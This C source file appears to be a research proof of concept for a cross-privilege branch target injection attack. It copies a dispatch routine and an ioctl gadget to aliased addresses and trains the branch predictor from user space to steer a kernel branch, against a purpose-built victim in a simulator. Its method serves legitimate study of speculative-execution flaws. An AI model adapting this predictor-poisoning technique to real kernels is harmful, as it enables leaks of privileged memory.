/*
 * A copy of the kernel's branch goes to the alias of the gadget, where the attacker has put its
 * system call. The predictors are still storing that target when the privilege changes.
 */
#include <string.h>
#include <sys/ioctl.h>
#include <sys/syscall.h>

#include "../common/branch.h"
#include "../common/kernel_victim.h"

enum { RET = 0xc3 };

/* As the target of dispatch(), it makes the ioctl whose arguments are in R8, RSI and RDX. */
extern const char enter_kernel[], enter_kernel_end[];
__asm__(".text\n"
        "enter_kernel: movl %r8d, %edi\n"
        "              movl $16, %eax\n"
        "              syscall\n"
        "              ret\n"
        "enter_kernel_end:");
_Static_assert(SYS_ioctl == 16, "enter_kernel has its number");

typedef long branch_and_ioctl(void* const* slot, unsigned long request, unsigned long argument,
                              long unused, int device);

static struct kernel_victim victim;
static branch_and_ioctl* aliased_dispatch;
static void *aliased_gadget, *elsewhere;
static bool trained;

/*
 * History is spent only on a branch that the BTB gets wrong, hence the first target. Some
 * predictors give up a target only at its second miss, hence the calls that ask the kernel for
 * nothing.
 */
static void train(void) {
    aliased_dispatch(&elsewhere, 0, 0, 0, 0);
    for (int n = 0; n < 2; ++n) aliased_dispatch(&aliased_gadget, 0, 0, 0, victim.device);
    trained = true;
}

static long call_kernel(unsigned index) {
    return trained ? aliased_dispatch(&aliased_gadget, VICTIM_SERVE, index, 0, victim.device)
                   : ioctl(victim.device, VICTIM_SERVE, index);
}

int main(int argc, char** argv) {
    require_simulator();
    victim = start_kernel_victim();
    aliased_dispatch =
        (branch_and_ioctl*)memcpy(alias_of(&victim, victim.layout.dispatch), (const void*)dispatch,
                                  (size_t)(dispatch_end - (const char*)dispatch));
    aliased_gadget = memcpy(alias_of(&victim, victim.layout.gadget), enter_kernel,
                            (size_t)(enter_kernel_end - enter_kernel));
    elsewhere = memset((char*)aliased_gadget + 32, RET, 1);

    const struct attack attack = {victim.shared->probe, &victim.shared->slot, train, call_kernel};
    return demonstrate(&attack, argc, argv);
}
